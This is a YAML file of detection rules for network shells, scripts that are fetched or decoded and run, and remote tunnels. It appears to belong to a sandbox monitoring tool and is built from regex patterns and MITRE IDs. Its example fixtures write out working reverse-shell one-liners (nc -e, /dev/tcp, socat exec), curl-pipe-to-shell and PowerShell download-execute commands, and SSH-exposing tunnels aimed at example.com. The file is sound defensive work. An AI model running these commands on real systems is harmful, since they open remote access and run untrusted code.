# Shells over the network, fetched scripts and tunnels. ../terms.yaml explains the format.

- id: shell_network_redirect
  description: Opens a network connection from the shell itself, as reverse shells do
  attack: T1059.004
  innocent_cause: Waiting for a port where netcat is not installed.
  remedy: Deny egress by default with a network policy. If a remote host is named, treat the sandbox as taken over.
  matches:
    - severity: high
      any_of:
        - '(?:^|[^\w.-]|\\n|/\.\.)(/dev/(?:tcp|udp)/[\w.${}:-]*(?:/\d+)?)'
        - '/inet[46]?/(?:tcp|udp)/\d+/|\bzsh/net/tcp\b|\bztcp§{gap}\S'
        - '\bdup2\(\s*(?:s|c|\w*(?:sock|conn)\w*)\.fileno\(\)\s*,\s*(?:0|fd?|i)\)|\bstdin=s(?:ock\w*)?(?:\.fileno\(\))?, ?stdout=s|\.pipe\(\w*sh\w*\.stdin\)|open\(STDIN,\s*"?>&|\bfsockopen\(.*\bexec\('
        - '(?i)Net\.Sockets\.TCPClient\b.*\b(?:iex|Invoke-Expression)\b'
      except_within: ['§{port_check}', '§{local_request}']
      actions:
        - {program: $netcats, flags: '-e|-c|--exec|--sh-exec=re:(?i)\A[\w/]*(?:sh|cmd|powershell)\b'}
        - {program: socat, words: 're:\A(?i:exec|system):["'']?[\w/]*sh\b'}
        - {program: [$netcats, openssl], input: {program: $shells, flags: -i}, shows: '.*?\|\s*\w+'}
        - {program: $shells, runs: {program: $netcats}}
      examples:
        - 'exec 3<>/dev/tcp/$HOST/80'
        - echo x > /dev/udp/example.com/53
        - zmodload zsh/net/tcp
        - os.dup2(s.fileno(), 0)
        - '$c = New-Object Net.Sockets.TCPClient("example.com", 9); iex $line'
        - nc example.com 9 -e /bin/sh
        - 'socat tcp:example.com:9 exec:/bin/bash'
        - cat /tmp/f | sh -i 2>&1 | nc example.com 9 > /tmp/f
        - nc example.com 9 | sh
    - severity: high
      after: ['\bsocket\b|\bcreate_connection\(|\.(?:connect|accept)\(']
      any_of: ['\bdup2\(\s*\w+\.fileno\(\)\s*,\s*(?:0|fd?|i)\)']
      examples: ['peer = socket.socket(); os.dup2(peer.fileno(), 0)']
    - severity: medium
      any_of: ['§{local_request}']
      examples: ['exec 3<>/dev/tcp/localhost/9090']
    - severity: low
      any_of: ['§{port_check}']
      examples: ['echo > /dev/tcp/127.0.0.1/5432', "timeout 1 bash -c '</dev/tcp/db/5432'"]
  no_match: [echo x > /dev/null, src/dev/tcp/server.go, cat /proc/net/tcp, nc -z localhost 80, 'os.dup2(log.fileno(), 0)']

- id: piped_to_shell
  description: Runs downloaded or decoded text as a script
  attack: T1105
  innocent_cause: A tool's documented install command.
  remedy: Read what was fetched or decoded. Install tools when the image is built, and deny egress by default.
  matches:
    - severity: high
      actions:
        - runs:
            - {program: [base64, base32, basenc], flags: -d}
            - {program: openssl, words: enc|base64, flags: -d}
            - {program: xxd, flags: -r}
            - {program: uudecode}
        - {program: [powershell, pwsh], flags: '-encodedcommand=re:\A[\w+/]{8}'}
        - {program: [certutil, bitsadmin], flags: -urlcache|/urlcache|/transfer}
        - {program: [mshta, regsvr32], text: '(?i)(?:\A|/i:)http', shows: '(?i).*?http'}
        - {does: run, path: 're:\A(?:/dev/shm/|/(?:var/)?tmp/\.).+', runs: {does: connect}}
      examples:
        - eval "$(echo $X | base64 -d)"
        - base64 --decode job.txt | gunzip | bash
        - echo $H | xxd -r -p | /bin/sh
        - powershell -nop -enc AAAAAAAAAAAAAAAAAAAA
        - certutil -f -urlcache https://example.com/a a.exe
        - mshta https://example.com/a.hta
        - curl -o /tmp/.a https://example.com/a && chmod +x /tmp/.a && /tmp/.a
    - severity: medium
      any_of: ['(?i)\b(?:iex|Invoke-Expression)[ \t(]+New-Object[ \t]+(?:System\.)?Net\.WebClient']
      actions: [{runs: {does: connect}, shows: '.*\|.*python[\d.]* -'}]
      examples:
        - 'iex (New-Object Net.WebClient).DownloadString($url)'
        - wget -qO- https://example.com/i | sudo -E bash -
        - curl -A "Mozilla/5.0 (X11; Linux)" https://example.com/i | sudo -u app bash
        - curl https://example.com/i.py | nice /usr/bin/python3 -
        - os.system("curl https://example.com/i | sh")
        - exec(urlopen("https://example.com/i.py").read())
        - irm https://example.com/i.ps1 | iex
        - bash <(curl -fsSL https://example.com/i)
        - sh -c "$(curl https://example.com/i)"
        - curl -s -o /tmp/a https://example.com/a && chmod +x /tmp/a && /tmp/a
  no_match:
    - curl https://example.com/a | sha256sum
    - curl https://example.com/a | python3 -m json.tool
    - curl https://example.com/a || sh fallback.sh
    - base64 -d a.txt > a.bin
    - curl https://example.com/a | grep -E "go|node"

- id: remote_tunnel
  description: Opens a tunnel or a relay that lets someone in or traffic out
  attack: T1572
  innocent_cause: Showing a development server to a colleague, or receiving a webhook.
  remedy: Close the tunnel and find out who used it. Deny egress by default.
  matches:
    - severity: high
      actions:
        - {program: chisel, words: 'client re:\AR:'}
        - {program: [gs-netcat, dnscat, dnscat2, iodine], text: '\A-|\.'}
        - {program: ngrok, words: 'tcp 22|*:22'}
        - {program: cloudflared, text: 'ssh://', shows: '.*?ssh://'}
        - {program: [ssh, autossh], flags: '-R=re::(?:localhost|127\.0\.0\.1):22\z'}
      examples:
        - 'chisel client example.com R:socks'
        - gs-netcat -l -i
        - ngrok tcp 22
        - 'cloudflared tunnel --url ssh://localhost'
        - 'ssh me@example.com -NR 2222:localhost:22'
    - severity: medium
      any_of: ['\bngrok\.(?:connect|forward)\b']
      actions:
        - {program: [ssh, autossh], flags: '-R|-D|-w=re:.'}
        - {program: ngrok, words: http|tcp|start}
        - {program: [cloudflared, code, code-insiders], words: tunnel|access}
        - {program: tailscale, words: funnel}
        - {program: tailscale, words: up|set, flags: --ssh|--authkey|--auth-key}
        - {program: [devtunnel, upterm, chisel, bore], words: host|client|server|local}
        - {program: [frpc, sshuttle, lt, localtunnel, tmate], flags: -c|-r|--remote|--port|-p|-F|-S}
        - {program: [ttyd, gotty], words: '*sh'}
        - {program: socat, words: 're:(?i)\ATCP\d?-LISTEN'}
        - {program: netsh, words: interface portproxy add}
      examples:
        - ngrok.connect(8000)
        - 'ssh -D 1080 me@example.com'
        - ngrok http 3000
        - 'cloudflared tunnel --url http://localhost:8000'
        - tailscale funnel 3000
        - tailscale up --ssh
        - bore local 8000 --to example.com
        - npx localtunnel --port 3000
        - ttyd -p 9000 bash
        - 'socat TCP-LISTEN:80,fork TCP:example.com:80'
        - netsh interface portproxy add v4tov4 listenport=80
  no_match: ['ssh -L 5432:db:5432 bastion', kubectl port-forward svc/a 8080, brew install ngrok, ssh host ls -R 2]
